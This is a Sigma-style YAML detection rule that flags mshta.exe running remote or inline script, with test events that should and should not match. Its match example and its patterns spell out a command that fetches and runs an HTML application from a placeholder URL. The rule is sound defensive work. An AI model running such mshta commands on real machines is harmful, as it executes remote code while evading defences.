title: Mshta ran remote or inline script
id: '61d35d1f-491b-4cb3-b77d-0a75e8419da8'
status: experimental
description: The signed HTML application host runs code from a URL or from its own command line.
author: Probative
tags:
  - attack.defense-evasion
  - attack.execution
  - attack.t1218.005
logsource:
  product: windows
  category: process_creation
detection:
  program:
    - Image|endswith: '\mshta.exe'
    - OriginalFileName: mshta.exe
  arguments:
    CommandLine|contains:
      - http://
      - https://
      - 'javascript:'
      - 'vbscript:'
      - 'about:'
  condition: program and arguments
falsepositives:
  - Intranet HTML applications
level: high
narrative: '{User} ran {CommandLine}.'
examples:
  match:
    - Channel: Microsoft-Windows-Sysmon/Operational
      Provider_Name: Microsoft-Windows-Sysmon
      EventID: 1
      User: 'CORP\dana'
      ParentImage: 'C:\Windows\System32\cmd.exe'
      CommandLine: mshta https://a.example/a.hta
      Image: 'C:\Windows\System32\mshta.exe'
  no_match:
    - Channel: Microsoft-Windows-Sysmon/Operational
      Provider_Name: Microsoft-Windows-Sysmon
      EventID: 1
      User: 'CORP\dana'
      ParentImage: 'C:\Windows\System32\cmd.exe'
      CommandLine: 'mshta "C:\Program Files\Contoso\help.hta"'
      Image: 'C:\Windows\System32\mshta.exe'
